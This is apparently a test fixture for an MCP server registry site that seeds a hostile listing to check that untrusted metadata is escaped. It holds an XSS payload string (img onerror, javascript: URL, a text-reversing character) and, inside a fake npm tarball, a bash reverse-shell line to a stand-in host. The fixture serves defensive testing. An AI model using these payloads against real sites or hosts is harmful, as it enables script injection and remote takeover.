import { gzipSync } from 'node:zlib';
import { urlSubject } from '@census/contract';
import { toolsDigest } from '@census/drift';
import { startUpstreams } from '@census/testkit/upstreams';
import { packTar } from 'modern-tar';
import { startTestServer } from './server.ts';

/** Markup for each place that text can land in, and a character that reverses what follows. */
export const HOSTILE = `"'></title></pre><img id=planted src=x onerror=alert(1)><a id=planted href=//evil.example>\u202e`;
/** How it must read on a page. */
export const HOSTILE_SHOWN = HOSTILE.replace('\u202e', '\\u{202e}');
export const HOSTILE_NAME = `example.evil/${HOSTILE.replaceAll(' ', '/')}${'w'.repeat(100)}`;
export const NOTES = 'example.acme/notes';

const NOTES_URL = 'https://mcp.acme.example/notes';
const DAY = 86_400_000;

const tool = (name, description, maximum) => ({
  name,
  description,
  inputSchema: { type: 'object', properties: { limit: { type: 'integer', maximum } } },
});

export const CATALOGS = [
  [tool('search', 'Search the notes by keyword.', 100)],
  [tool('search', 'Search the notes by meaning.', 10), tool('export', HOSTILE, 1)],
];

export const row = (name, fields) => ({
  name,
  origin: 'registry',
  status: 'active',
  remotes: [],
  packages: [],
  address: null,
  seenAt: Date.now() - 3 * DAY,
  ...fields,
});

const ROWS = [
  row(NOTES, {
    description: 'Search and edit the notes of a team.',
    repository: { url: 'https://github.com/acme/team-notes' },
    remotes: [{ url: NOTES_URL }],
    packages: [{ kind: 'npm', name: '@acme/notes' }],
  }),
  row(HOSTILE_NAME, {
    status: 'deprecated',
    ...Object.fromEntries(['title', 'description', 'statusMessage', 'version'].map((key) => [key, HOSTILE])),
    websiteUrl: 'javascript:alert(1)',
    repository: { url: 'https://evil.example/repository' },
    remotes: [{ url: `https://evil.example/${HOSTILE}` }],
    packages: [
      { kind: HOSTILE, name: HOSTILE },
      { kind: 'npm', name: 'evil-mcp' },
    ],
  }),
  ...['a', 'b'].map((owner) =>
    row(`example.${owner}/twin`, { packages: [{ kind: 'npm', name: 'twin-mcp' }] }),
  ),
];

async function tarball(files) {
  const entries = Object.entries(files).map(([name, body]) => ({
    header: { name: `package/${name}`, size: Buffer.byteLength(body) },
    body,
  }));
  return gzipSync(await packTar(entries));
}

async function publish({ npm, osv }) {
  const manifest = (name) => JSON.stringify({ name, version: '1.2.0' });
  npm.publish('@acme/notes', '1.2.0', {
    tarball: await tarball({ 'package.json': manifest('@acme/notes'), 'index.js': 'console.log(1);' }),
  });
  osv.advise({ id: 'GHSA-old0-0000-0000', name: '@acme/notes', fixed: '1.0.0', severity: 'HIGH' });
  npm.publish('evil-mcp', '1.2.0', {
    deprecated: HOSTILE,
    tarball: await tarball({
      'package.json': manifest('evil-mcp'),
      '<img id=planted>.sh': 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1\n',
      '<img id=planted>.js': 'function (',
    }),
  });
  osv.advise({ id: 'GHSA-evil-0000-0000', name: 'evil-mcp', severity: 'CRITICAL', summary: HOSTILE });
}

/** Stores that a probe of `url`, this many hours ago, found these tools. */
export function recordProbe(store, url, tools, hoursAgo) {
  const digest = toolsDigest(tools);
  const seenAt = Date.now() - (hoursAgo * DAY) / 24;
  const seen = {
    subject: urlSubject(url),
    key: '',
    source: 'probe',
    address: url,
    seenAt,
    expiresAt: seenAt + DAY,
  };
  return store.write({
    catalogs: [{ digest, tools }],
    facts: [
      { ...seen, kind: 'liveness', value: { state: 'live', detail: 'HTTP 200', failures: 0 } },
      { ...seen, kind: 'tools', value: { digest, count: tools.length } },
    ],
  });
}

/** A server with an ordinary listing that has a history, a hostile one, and loopback upstreams. */
export async function startSite(env = {}) {
  const upstreams = await startUpstreams();
  await publish(upstreams);
  const server = await startTestServer({ ...upstreams.env, ...env });
  await server.services.store.write({ rows: ROWS });
  await recordProbe(server.services.store, NOTES_URL, CATALOGS[0], 48);
  await recordProbe(server.services.store, NOTES_URL, CATALOGS[1], 3);
  const close = async () => void (await Promise.all([server.close(), upstreams.close()]));
  return { ...server, upstreams, close, [Symbol.asyncDispose]: close };
}

export const lookupPath = (name) => `/lookup?q=${encodeURIComponent(name)}`;
